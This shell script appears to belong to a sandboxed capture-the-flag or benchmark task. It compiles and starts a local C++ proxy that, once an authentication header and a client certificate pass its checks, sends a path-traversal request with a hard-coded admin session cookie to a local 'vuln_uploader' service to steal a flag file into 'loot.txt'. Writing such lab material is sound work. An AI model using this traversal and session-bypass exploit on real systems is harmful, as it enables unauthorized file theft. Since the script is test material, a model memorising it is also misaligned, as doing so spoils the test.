cd /home/user
cat > server.cpp <<'X'
#include <arpa/inet.h>
#include <csignal>
#include <fcntl.h>
#include <openssl/pem.h>
#include <openssl/x509_vfy.h>
#include <string>
#include <map>
#include <sys/stat.h>
#include <unistd.h>
using std::string;
struct Msg { string line, body; std::map<string, string> h; };
static bool more(int fd, string& s) { char b[4096]; ssize_t n = read(fd, b, sizeof b); if (n > 0) s.append(b, n); return n > 0 && s.size() < (1 << 22); }
static void put(int fd, const string& s) { for (size_t i = 0; i < s.size();) { ssize_t n = write(fd, s.data() + i, s.size() - i); if (n <= 0) return; i += n; } }
static bool get(int fd, Msg& m, bool response) {
    timeval tv{5, 0}; setsockopt(fd, SOL_SOCKET, SO_RCVTIMEO, &tv, sizeof tv);
    string s; size_t e;
    while ((e = s.find("\r\n\r\n")) == s.npos) if (!more(fd, s)) return false;
    size_t p = s.find("\r\n"); m.line = s.substr(0, p);
    while (p < e) {
        size_t n = s.find("\r\n", p + 2); string l = s.substr(p + 2, n - p - 2); p = n;
        size_t c = l.find(':'); if (c == l.npos) continue;
        string k = l.substr(0, c), v = l.substr(c + 1);
        for (char& x : k) x = tolower(x);
        v.erase(0, v.find_first_not_of(" \t")); v.erase(v.find_last_not_of(" \t") + 1); m.h[k] = v;
    }
    m.body = s.substr(e + 4);
    if (m.h.count("expect")) put(fd, "HTTP/1.1 100 Continue\r\n\r\n");
    if (m.h.count("content-length")) {
        size_t n = strtoul(m.h["content-length"].c_str(), nullptr, 10);
        while (m.body.size() < n) if (!more(fd, m.body)) return false;
        m.body.resize(n);
    } else if (response) while (more(fd, m.body)) {}
    return true;
}
static bool valid(const string& pem) {
    BIO* b = BIO_new_mem_buf(pem.data(), pem.size());
    X509* c = PEM_read_bio_X509(b, nullptr, nullptr, nullptr);
    X509_STORE* s = X509_STORE_new(); X509_STORE_CTX* x = X509_STORE_CTX_new();
    bool ok = c && X509_STORE_load_locations(s, "/home/user/ca.pem", nullptr) == 1 && X509_STORE_CTX_init(x, s, c, nullptr) == 1 && X509_verify_cert(x) == 1;
    X509_STORE_CTX_free(x); X509_STORE_free(s); X509_free(c); BIO_free(b);
    return ok;
}
static sockaddr_in local(int port) { sockaddr_in a{}; a.sin_family = AF_INET; a.sin_port = htons(port); a.sin_addr.s_addr = htonl(INADDR_LOOPBACK); return a; }
static string handle(Msg& m, string& body) {
    if (m.line.rfind("POST /exploit ", 0)) return "404 Not Found";
    if (m.h["x-proxy-auth"] != "RedTeamOps-2024") return "403 Forbidden";
    if (!valid(m.body)) return "401 Unauthorized";
    int fd = socket(AF_INET, SOCK_STREAM, 0); sockaddr_in a = local(8081); Msg r;
    bool ok = !connect(fd, (sockaddr*)&a, sizeof a);
    if (ok) {
        put(fd, "GET /download?file=../../../../home/user/flag.txt HTTP/1.1\r\nHost: 127.0.0.1:8081\r\nCookie: AdminSession=S3cr3tByp4ssM4st3r\r\nConnection: close\r\n\r\n");
        ok = get(fd, r, true) && r.line.find(" 200") != string::npos;
    }
    close(fd);
    if (!ok) return "502 Bad Gateway";
    unlink("/home/user/loot.txt");
    fd = open("/home/user/loot.txt", O_WRONLY | O_CREAT | O_EXCL, 0400);
    if (fd < 0) return "500 Internal Server Error";
    fchmod(fd, 0400); put(fd, r.body); close(fd);
    body = r.body;
    return "200 OK";
}
int main() {
    signal(SIGPIPE, SIG_IGN);
    int s = socket(AF_INET, SOCK_STREAM, 0), one = 1; sockaddr_in a = local(9090);
    setsockopt(s, SOL_SOCKET, SO_REUSEADDR, &one, sizeof one);
    if (bind(s, (sockaddr*)&a, sizeof a) || listen(s, 32)) return 1;
    for (;;) {
        int c = accept(s, nullptr, nullptr); if (c < 0) continue;
        Msg m; string body;
        if (get(c, m, false)) {
            string st = handle(m, body);
            put(c, "HTTP/1.1 " + st + "\r\nConnection: close\r\nContent-Length: " + std::to_string(body.size()) + "\r\n\r\n" + body);
        }
        close(c);
    }
}
X
g++ server.cpp -o server -lssl -lcrypto
nohup ./server >/tmp/proxy.log 2>&1 &
cd /app; nohup /app/vuln_uploader >/tmp/target.log 2>&1 &
for p in 8081 9090; do for i in $(seq 50); do curl -s -m 2 -o /dev/null http://127.0.0.1:$p/ && break; sleep .1; done; done
